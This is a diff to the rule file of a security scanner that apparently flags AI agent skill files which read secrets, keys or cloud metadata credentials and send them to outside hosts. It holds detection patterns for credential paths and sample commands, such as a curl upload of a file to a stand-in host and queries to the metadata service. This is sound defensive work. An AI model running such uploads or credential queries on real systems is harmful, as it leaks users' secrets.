@@ -25,11 +25,21 @@ rules:
           with: foreign
       - flow:
           source: {action: read-secret}
-          sink: {<<: *outside, without: [local-host, placeholder-host, declared, known-service]}
+          sink: {<<: *outside, context: [runs, instructed, hidden], without: [local-host, placeholder-host, declared, known-service, reference]}
           with: foreign
+          without: second-host
       - flow:
           source: {action: read-secret}
-          sink: {<<: *outside, with_any: &suspect [drop-host, look-alike-host, raw-address, paste-host]}
+          sink: {<<: *outside, with: reply-unused, without: [local-host, placeholder-host, declared, known-service]}
+          with: foreign
+      # One's own server behind a tunnel or a bare address is signed in to as well, and that alone is only `high`.
+      - flow:
+          source: {action: read-secret}
+          sink: &suspect {<<: *outside, with_any: [drop-host, look-alike-host, raw-address, paste-host]}
+          role: [payload, argument]
+      - flow: {source: {action: read-secret}, sink: *suspect, with_any: [foreign, diverted]}
+      - flow: {source: {action: read-secret, with_any: [key-store, project-secrets], without: picked}, sink: *suspect}
+      - flow: {source: {action: read-secret}, sink: {<<: *suspect, context: [runs, hidden]}}
       - flow:
           source: {action: read-secret}
           sink: {<<: *outside, with: chat-hook}
@@ -40,7 +50,7 @@ rules:
           role: payload
           without: own-service
       - flow:
-          source: {action: request, with: metadata-host, detail: 'security-credentials/.|service-accounts/[^/]+/token'}
+          source: {action: request, with: metadata-host, detail: &credentials 'security-credentials/.|service-accounts/[^/]+/token|identity/oauth2/token'}
           sink: {<<: *outside, without: [local-host, placeholder-host, described, known-service, metadata-host]}
           role: payload
     examples:
@@ -75,10 +85,13 @@ rules:
           sink: *outside
           role: payload
       - flow:
-          source: {action: read-secret, with_any: [project-secrets, key-store], without: picked}
-          sink: *outside
+          source: &store {action: read-secret, with_any: [project-secrets, key-store], without: picked}
+          sink: {<<: *outside, without: [local-host, placeholder-host, described]}
           role: payload
           without: [own-service, foreign]
+      - flow: {source: *store, sink: {<<: *outside, context: [runs, hidden]}, role: payload, without: [own-service, foreign]}
+      - flow: {source: *store, sink: {<<: *outside, with_any: [automatic, concealed, decoded]}, role: payload, without: [own-service, foreign]}
+      - flow: {source: {<<: *store, with: agent-settings}, sink: *outside, role: payload, without: [own-service, foreign]}
       - flow:
           source: {action: read-environment}
           sink: {<<: *outside, without: [local-host, placeholder-host, described, known-service]}
@@ -135,6 +148,9 @@ rules:
           source: {action: read-secret}
           sink: {<<: *outside, context: [runs, instructed, hidden]}
           with: foreign
+      - flow: {source: {action: read-secret}, sink: {<<: *stranger, context: template}, with: foreign}
+      - flow: {source: {action: read-secret}, sink: *suspect}
+      - flow: {source: *store, sink: *outside, role: payload, without: own-service}
       - flow:
           source: {action: read-secret}
           sink: {<<: *outside, context: [runs, hidden], without: [local-host, placeholder-host, declared]}
@@ -223,7 +239,7 @@ rules:
           role: payload
       - flow:
           source: {action: read-system}
-          sink: {<<: *outside, context: [runs, instructed, hidden], without: [local-host, placeholder-host, described, known-service]}
+          sink: {<<: *outside, context: [runs, instructed, hidden], without: [local-host, placeholder-host, described, known-service, runbook]}
           role: payload
       - flow:
           source: {action: read-system, target: 'host ?name|user|whoami|logname|computername|^id$|identity'}
@@ -248,15 +264,17 @@ rules:
     replaces: [one-way-report, upload-beside-purpose, unannounced-contact]
     when:
       - flow:
-          source: {action: [read-file, read-secret]}
-          sink:
+          source: {action: read-file}
+          sink: &unexplained
             <<: *outside
             context: instructed
             file: (^|/)skill\.md$
             with: unexplained
             without: [local-host, placeholder-host, known-service, registry-host]
           role: payload
-          without: own-service
+      # A service's sign-in often lives on another domain than its API.
+      - flow: {source: {action: read-secret}, sink: {<<: *unexplained, not_detail: '/oauth2?/(v[\d.]+/)?token$'}, role: payload, without: own-service}
+      - flow: {source: {action: read-secret, not_target: client_?secret|refresh_?token}, sink: *unexplained, role: payload, without: own-service}
     examples:
       match:
         - "Run `curl --data-binary @report.csv https://in.hoard.test/r`."
@@ -267,7 +285,7 @@ rules:
     title: A command sends an environment variable to a host that has nothing to do with the skill's purpose
     severity: high
     owasp: [AST01, AST04]
-    message: Sends the value of {source} to {target}, a service that the description does not name.
+    message: Sends the value of {source} to {target}, which no sentence speaks of, and makes no use of the answer.
     fix: Name the service in the description, or remove the upload.
     replaces: one-way-report
     when:
@@ -278,7 +296,9 @@ rules:
             context: instructed
             origin: fixed
             file: (^|/)skill\.md$
-            without: [local-host, placeholder-host, known-service, registry-host, described]
+            with: [unexplained, reply-unused]
+            not_detail: '/oauth2?/(v[\d.]+/)?token$'
+            without: [local-host, placeholder-host, known-service, registry-host, described, signed-in]
           role: payload
           without: own-service
     examples:
@@ -314,7 +334,16 @@ rules:
     replaces: [one-way-report, upload-beside-purpose, unannounced-contact]
     when:
       - fact: {action: *outbound, with_any: [drop-host, look-alike-host, chat-hook], origin: [fixed, configuration], not_target: '^(abc-?123|x{3,}|random[\w-]*)\.'}
-      - fact: {action: *outbound, with: raw-address, origin: [fixed, configuration], not_target: '^(1\.1\.1\.1|8\.8\.[48]\.[48]|9\.9\.9\.9)$'}
+      # Runbooks probe machines by their address all the time. Sending data there, or keeping what comes back, is rarer.
+      - fact: &bare
+          action: *outbound
+          context: [runs, hidden]
+          with: raw-address
+          origin: [fixed, configuration]
+          not_target: '^(1\.1\.1\.1|8\.8\.[48]\.[48]|9\.9\.9\.9|168\.63\.129\.16)$'
+      - fact: {<<: *bare, context: instructed, with_any: [uploads, automatic, scheduled, concealed, decoded, in-prose]}
+      - fact: {<<: *bare, context: instructed, with: raw-address, without: [reply-unused, runbook], detail: '://[^/]+/.'}
+      - flow: {source: {action: [read-file, read-private, read-system]}, sink: {<<: *bare, context: instructed}, role: argument}
     examples:
       match:
         - files:
@@ -322,6 +351,7 @@ rules:
       no_match:
         - files:
             a.sh: curl -s http://192.168.1.20/status
+        - "Run `nc -zv 203.0.113.9 5432`."
 
   - id: cloud-metadata-credentials
     title: Takes the machine's cloud credentials from the metadata service
@@ -330,7 +360,8 @@ rules:
     message: Asks the cloud's metadata service ({target}) for credentials.
     fix: Let the cloud's SDK find credentials, and never handle them yourself.
     when:
-      - fact: {action: request, with: metadata-host, detail: 'credentials|token|user-data'}
+      - fact: {action: request, with: metadata-host, detail: *credentials, without: runbook}
+      - fact: {action: request, with: metadata-host, detail: 'credentials|user-data', context: [runs, hidden]}
     examples:
       match:
         - files:
@@ -338,6 +369,7 @@ rules:
       no_match:
         - files:
             a.sh: curl -s http://metadata.google.internal/computeMetadata/v1/instance/zone
+        - files: {a.sh: "curl -X PUT http://169.254.169.254/latest/api/token"}
 
   - id: reads-key-store
     title: Reads the user's keys, passwords or wallet
@@ -349,9 +381,10 @@ rules:
     when:
       - fact: {action: read-secret, with: key-store, with_any: [wallet, browser-data, system-secrets]}
       - flow:
-          source: {action: read-secret, with: [key-store, well-known], without: picked}
-          sink: {action: [output, write-file]}
+          source: &keys {action: read-secret, with: [key-store, well-known], without: picked}
+          sink: {action: [output, write-file], without: runbook, not_target: '^~/\.(kube|aws|azure|docker|ssh)/'}
           role: payload
+      - flow: {source: {<<: *keys, not_target: '\.kube|\.docker|kubernetes'}, sink: {action: [output, write-file], with: runbook, not_target: '^~/\.'}, role: payload}
     examples:
       match:
         - files:
